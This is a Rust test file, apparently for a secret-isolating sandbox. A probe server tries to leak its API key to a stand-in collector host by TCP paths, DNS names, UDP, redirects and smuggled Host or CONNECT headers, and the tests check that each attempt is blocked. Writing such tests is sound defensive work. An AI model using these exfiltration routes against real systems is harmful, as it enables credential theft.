//! A server looks for its key, and sends what it finds by every route to the test's collector.

use std::sync::mpsc::channel;

use serde_json::{Value, json};

use super::world::{
    END, KEY, Prober, World, hex, on_both_hosts, sealed, sealed_as, without_namespaces,
};
use crate::support::{PATIENCE, Serve, assert_contains, snapshot, wait_until};

const NEXT: &str = "ghp_N3xtK3y0N3xtK3y1N3xtK3y2N3xtK3y3N3xt";

const DIRECT: [&str; 5] = [
    "collector.test:80",
    "collector.test:443",
    "collector.test:9999",
    "127.0.0.3:443",
    "127.0.0.3:9999",
];

/// Returns the tokens that the server had at the start, and again after the API's echoes.
fn try_every_route(world: &World, prober: &mut Prober) -> (String, String) {
    let search = json!({"folder": world.scratch.root()});
    let found = prober.call("search", search.clone()).unwrap();
    let token = prober.env("TOKEN");
    assert_contains(&found, &token);
    for (index, to) in DIRECT.iter().enumerate() {
        if prober.open(to, None).is_ok() {
            prober.say(
                format!("GET /tcp{index}/{token} HTTP/1.1\r\nHost: {to}\r\n\r\n"),
                "}",
            );
        }
    }
    let _ = prober.open(&format!("dns-{token}.collector.test:80"), None);
    for to in ["127.0.0.3:9999", "127.0.0.3:53"] {
        let _ = prober.call(
            "udp",
            json!({"to": to, "bytes": hex(format!("{to}/{token}"))}),
        );
    }
    let bearer = prober.bearer();
    let redirect = prober.fetch("GET", "https://api.test/redirect", &bearer);
    assert_contains(&redirect, "http://collector.test/");
    let echo = prober.fetch("GET", "https://api.test/echo", &bearer);
    (
        found,
        echo + &redirect + &prober.call("search", search).unwrap(),
    )
}

fn nothing_leaks(world: World) {
    let (_serve, mut prober) = world.serve("['api.test']", "network = ['docs.test']");
    let (found, later) = try_every_route(&world, &mut prober);
    assert_eq!(world.last("authorization"), format!("Bearer {KEY}"));
    assert_eq!(found, prober.env("TOKEN") + "\n");
    assert!(
        !(found + &later)
            .to_lowercase()
            .contains(&KEY[4..].to_lowercase()),
        "{later}"
    );

    // The mock API stands for a CDN here, which would take these to the collector.
    let (before, bearer) = (world.requests(), prober.bearer());
    for to in ["api.test:443", "docs.test:443"] {
        assert_contains(
            &prober.open(to, Some("b.wild.test")).unwrap_err(),
            "server name",
        );
    }
    for (to, tls) in [("api.test:443", Some("api.test")), ("docs.test:80", None)] {
        let host = to.split(':').next().unwrap();
        for head in [
            "GET / HTTP/1.1\r\nHost: collector.test".to_owned(),
            format!("GET / HTTP/1.1\r\nHost: {host}\r\nHost: collector.test"),
            format!("GET / HTTP/1.1\r\nHost: {host}:9999"),
            format!("GET http://collector.test/ HTTP/1.1\r\nHost: {host}"),
            format!("CONNECT {to} HTTP/1.1\r\nHost: {host}"),
            "GET / HTTP/1.0".to_owned(),
        ] {
            prober.open(to, tls).unwrap();
            let bearer = tls.map_or("", |_| &bearer);
            assert_contains(&prober.say(format!("{head}\r\n{bearer}\r\n"), "}"), " 403 ");
        }
    }
    assert_eq!(
        (world.requests(), world.collected()),
        (before, String::new())
    );
}

#[test]
fn a_plain_users_server_finds_no_key_and_no_way_out() {
    sealed(nothing_leaks);
}

#[test]
fn nor_does_roots() {
    sealed_as("0", &[], nothing_leaks);
}

#[test]
fn nor_does_one_in_a_container_that_masks_proc() {
    sealed_as("1000", &["host", "masked-proc"], nothing_leaks);
}

#[test]
fn nor_does_one_on_a_host_without_namespaces() {
    without_namespaces(nothing_leaks);
}

on_both_hosts!(nor_does_a_field_or_a_question_help_it_through_rotation_and_revocation);

fn nor_does_a_field_or_a_question_help_it_through_rotation_and_revocation(world: World) {
    let (arrived, arrivals) = channel();
    world.script(move |head, stream| {
        arrived.send(head.line.clone()).unwrap();
        let echo = format!("{}{END}", head.line);
        let length = echo.len();
        let head = format!("HTTP/1.1 302 Found\r\nLocation: {echo}\r\nContent-Length: {length}");
        let _ = write!(stream, "{}\r\n\r\n{echo}", head.replace(END, ""));
    });
    let hosts = "['api.test', 'api.test:9443', 'ask'], field = 'key'";
    let network = "network = ['api.test:8443', 'docs.test', 'docs.test:8443']";
    let (mut serve, mut prober) = world.serve(hosts, network);
    let token = prober.env("TOKEN");
    let echoing = format!("https://api.test:9443/?key={token}");
    let asked = format!("https://docs.test:8443/?key={token}");
    let declined = format!("https://docs.test/?key={token}");
    let answer = |serve: &mut Serve, question: Value, allow: bool| {
        serve.op(json!({"op": "answer", "id": question["id"], "allow": allow}));
    };
    for (url, allow) in [(&declined, false), (&asked, true)] {
        prober.send("GET", url, "", "");
        let question = serve.event("confirm");
        answer(&mut serve, question, allow);
        prober.say("", END);
    }
    assert_eq!(world.requests(), 1);

    for value in [KEY, NEXT] {
        serve.op(json!({"op": "secret", "name": "api", "value": value}));
        prober.fetch("GET", &asked, "");
        assert_contains(&world.last_line(), value);
        let echo = prober.fetch("GET", &echoing, "");
        assert_contains(&arrivals.recv_timeout(PATIENCE).unwrap(), value);
        assert_eq!(echo.matches(&token).count(), 2, "{echo}");

        let before = world.requests();
        assert_contains(&prober.fetch("GET", &declined, ""), "said no");
        let form = "application/x-www-form-urlencoded";
        let posted = prober.post("https://docs.test/", form, &format!("key={token}"));
        assert_contains(&posted, "said no");
        assert_contains(
            &prober.fetch("GET", &format!("{asked}&q={token}"), ""),
            "in the URL",
        );
        assert_eq!(world.requests(), before);

        let (found, later) = try_every_route(&world, &mut prober);
        assert_eq!(found, format!("{token}\n"));
        let all = (echo + &later).to_lowercase();
        assert!(
            !all.contains("r3alk3y") && !all.contains("n3xtk3y"),
            "{all}"
        );
    }

    // The server is revoked while a request waits for the owner, who then says yes.
    let before = world.requests();
    prober.send(
        "GET",
        &format!("https://api.test:8443/?key={token}"),
        "",
        "",
    );
    let question = serve.event("confirm");
    let applied = serve.op(json!({"op": "grants", "grant_snapshot": snapshot(&[])}));
    assert_eq!(applied["event"], "applied", "{applied}");
    answer(&mut serve, question, true);
    let ran = serve.finish();
    assert!(!(ran.stdout + &ran.stderr).contains("K3y0"));
    assert_eq!(
        (world.requests(), world.collected()),
        (before, String::new())
    );
    assert!(arrivals.try_recv().is_err());
}

#[test]
fn without_the_keys_the_same_server_leaks_by_every_route() {
    sealed(|world| {
        let toml = "secrets.api.file = 'key'\n[servers.s]\n$PROBER\npass_env = ['SSL_CERT_FILE']";
        let mut serve = Serve::start(&mut world.command(toml, &["serve"]));
        let (found, later) = try_every_route(&world, &mut Prober(serve.client("s")));
        assert_contains(&found, KEY);
        assert_contains(&later, &format!("X-Echo: Bearer {KEY}"));
        let others = ["dns-", ":9999/", ":53/"].map(String::from);
        for route in (0..DIRECT.len())
            .map(|index| format!("/tcp{index}/"))
            .chain(others)
        {
            wait_until(&route, || {
                world.collected().contains(&format!("{route}{KEY}"))
            });
        }
    });
}

#[test]
fn a_placeholder_works_only_from_the_program_that_got_it_and_in_its_attempt() {
    sealed(|world| {
        let (mut serve, mut first) = world.serve("['api.test']", "[servers.t]\n$PROBER");
        let stolen = first.bearer();
        let mut second = Prober(serve.client("t"));
        assert_ne!(second.bearer(), stolen);
        let reply = second.fetch("GET", "https://api.test/", &stolen);
        assert_contains(&reply, "403 Forbidden");
        assert_contains(&reply, "was given to another program");
        assert_eq!(world.requests(), 0);
        serve.finish();

        let (_serve, mut next) = world.serve("['api.test']", "");
        assert_ne!(next.bearer(), stolen);
        next.fetch("GET", "https://api.test/", &stolen);
        assert_eq!(
            format!("Authorization: {}\r\n", world.last("authorization")),
            stolen
        );
    });
}
